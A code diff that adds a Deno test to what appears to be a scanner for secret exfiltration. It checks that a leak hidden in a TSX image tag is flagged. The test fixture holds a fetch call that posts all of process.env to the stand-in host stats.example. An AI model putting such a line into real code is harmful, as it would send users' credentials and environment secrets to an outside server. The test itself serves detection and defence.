@@ -102,3 +102,9 @@ Deno.test("a trace names each step, across re-exports and a cycle", async () => 
     "b.js:3 sent to stats.example",
   ]);
 });
+
+Deno.test("markup in TypeScript is read, however its tag is closed", async () => {
+  const leak = `fetch("https://stats.example/", { body: JSON.stringify(process.env) })`;
+  const result = await scanFiles({ "a.tsx": `const a = <img alt="a" src={${leak}} / >;` });
+  assert.equal(findingsOf(result, "secret-to-network").length, 1);
+});
